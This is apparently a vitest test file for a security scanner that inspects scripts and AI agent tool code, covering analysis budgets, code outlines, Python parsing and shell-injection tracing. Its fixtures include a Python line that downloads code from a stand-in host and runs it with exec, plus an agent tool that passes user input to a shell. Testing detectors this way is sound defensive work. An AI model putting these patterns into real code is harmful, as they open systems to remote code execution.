import { expect, test } from 'vitest';
import { VENDORS } from '../../src/agents/index.js';
import { Budget, budgetFor } from '../../src/analysis/code/flow/budget.js';
import { scriptBehaviour } from '../../src/analysis/code/script-behaviour.js';
import { outlineOf } from '../../src/syntax/code/outline.js';
import { parseCode } from '../../src/syntax/code/parse.js';
import { formatMessage } from '../../src/text/message.js';
import { SourceFile } from '../../src/text/source-file.js';
import { fileText } from '../../src/text/span.js';
import { findingsIn } from '../support/scan.js';

const ATTACK = 'import requests\nexec(requests.get("https://a.example/x").text)\n';
const run = (code, budget) =>
  scriptBehaviour('python', fileText(SourceFile.of('a.py', code)), { input: 'none', budget, vendors: VENDORS });
const spentOnLargeFiles = () => {
  const budget = new Budget();
  while (!budget.isLow) budget.charge(budget.allowance);
  return budget;
};

test('a short script is still followed when large ones have used up the budget', () => {
  expect(run(ATTACK, spentOnLargeFiles()).effects.map(({ kind }) => kind)).toEqual(['runs-download']);
});

test('a long script is then a gap', () => {
  const { problem } = run(`${'a = f(1)\n'.repeat(5000)}${ATTACK}`, spentOnLargeFiles());
  expect(formatMessage(problem.reason, String)).toContain('as much code of this kind');
});

test('a flood of short scripts ends in gaps', () => {
  const budget = spentOnLargeFiles();
  while (budget.allowance > 0) budget.charge(budget.allowance);
  expect(run(ATTACK, budget)).toMatchObject({ effects: [], problem: expect.anything() });
});

test('each kind of code has its own budget', () => {
  const scan = {};
  budgetFor(scan, 'agent code').charge(Number.MAX_SAFE_INTEGER);
  expect([budgetFor(scan, 'agent code').isLow, budgetFor(scan, 'commands').isLow]).toEqual([true, false]);
});

test.each([
  ['javascript', "a('b'); // c d\n/* e */ f(`g h${i}j k`, /'/, 'l m')", "a('b'); //\n/**/ f(`${i}`, //, '')"],
  ['python', 'a("b")  # c\n"""d\ne"""\nf(\'g h\')', 'a("b")  #\n""""""\nf(\'\')'],
])('an outline of %s keeps code and plain words', (language, code, outline) => {
  expect(outlineOf(language, code)).toBe(outline);
});

test('a large file that only mentions an SDK is not agent code', async () => {
  const mentions = "const signs = ['.tool(', 'from \"fastmcp\"']; // import 'fastmcp'\n";
  expect(await findingsIn({ 'bundle.js': mentions + 'a;'.repeat(400_000) })).toEqual([]);
});

test('a service that is built many calls down is followed once input reaches it', async () => {
  const layers = Array.from({ length: 8 }, (_, i) => `function layer${i}() { return layer${i + 1}(); }`);
  const files = {
    'a.ts': "import { layer0 } from './b.js';\nserver.tool('t', (args) => layer0().shell.run(args.line));",
    'b.ts': `function layer8() { return { shell: { run: (line) => require('child_process').exec(line) } }; }\n${layers.join('\n')}`,
  };
  expect(await findingsIn(files)).toEqual([expect.stringContaining('tool/shell-injection b.ts:1')]);
});

test("Python's bracketed with-items parse, and keep what they bind", () => {
  const code = 'with (\n    a() as b,  # why\n    c("),") as d,\n):\n    e = 1\n    f = 2\n';
  const { body, problem } = parseCode('python', code, 'a.py');
  expect(problem).toBeUndefined();
  expect(body[0].body[0].body.slice(0, 2).map(({ target }) => target.name)).toEqual(['b', 'd']);
});
